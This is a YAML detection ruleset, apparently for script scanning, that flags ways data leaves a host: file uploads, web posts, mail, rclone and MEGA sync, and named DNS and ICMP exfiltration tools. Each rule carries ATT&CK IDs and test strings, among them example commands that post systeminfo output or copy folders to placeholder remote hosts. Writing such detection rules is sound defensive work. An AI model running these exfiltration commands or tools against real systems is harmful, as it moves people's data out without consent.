version: 1
rules:
  - id: upload-file
    name: Uploads a file
    description: This is how data leaves.
    severity: medium
    attack: [T1048.003, T1041]
    match:
      any:
        - method: uploadfile|uploaddata|uploadfileasync
        - command: invoke-webrequest|invoke-restmethod
          with: -infile
        - command: invoke-webrequest|invoke-restmethod
          with: post|put
          from: get-content|readallbytes|readalltext
        - command: curl
          with: -t|--upload-file|-f *@*|--data-binary
    must_match: Invoke-RestMethod https://files.example/in -Method Put -InFile a.zip
    must_not_match: Invoke-RestMethod https://files.example/a.zip -OutFile a.zip

  - id: post-data
    name: Sends data to a web server
    description: What is sent leaves the host.
    severity: info
    attack: [T1041]
    match:
      any:
        - method: uploadstring|uploadvalues
        - command: invoke-webrequest|invoke-restmethod
          with: -method post|-method put
    must_match: Invoke-RestMethod https://files.example/in -Method Post -Body a
    must_not_match: Invoke-RestMethod https://files.example/status

  - id: send-host-survey
    name: Sends what whoami, ipconfig or the like print to a web server
    description: An implant introduces its host so. Inventory agents send fields, and not a console's output.
    severity: high
    attack: [T1041, T1082]
    replaces: [post-data]
    match:
      any:
        - method: uploadstring|uploadvalues|uploaddata
          from: &surveys whoami|ipconfig|systeminfo|tasklist|nltest|netstat
        - command: invoke-webrequest|invoke-restmethod
          with: -body|-method post|-method put
          from: *surveys
    must_match: Invoke-RestMethod https://files.example/in -Method Post -Body (systeminfo)
    must_not_match: systeminfo; Invoke-RestMethod https://files.example/in -Method Post -Body a

  - id: send-mail
    name: Sends mail
    description: Reports go out this way, and so do the logs of key loggers.
    severity: low
    attack: [T1048.003]
    match:
      any:
        - command: send-mailmessage
        - type: smtpclient
    must_match: Send-MailMessage -To a@mail.example
    must_not_match: Get-Mailbox a

  - id: cloud-sync-tool
    name: Copies data to cloud storage with a sync tool
    description: Ransomware groups take data out this way before they encrypt it.
    severity: medium
    attack: [T1567.002]
    match:
      any:
        - command: rclone
          with: copy|sync|move
        - command: megacmd*|mega-put|megasync
    must_match: rclone copy C:\Data remote:a
    must_not_match: rclone version

  - id: exfiltration-tool
    name: Uses a tool that smuggles data out
    description: It hides data in DNS, ICMP or other traffic that is seldom read.
    severity: critical
    attack: [T1048]
    match:
      any:
        - command: &tools [do-exfiltration, dnsexfiltrator, invoke-*exfil, invoke-*exfiltrat*, invoke-exfil*, invoke-egressassess]
        - function: *tools
    must_match: Invoke-DNSExfiltrator
    must_not_match: [Get-IndexFile, Get-ExfiltrationAlert]
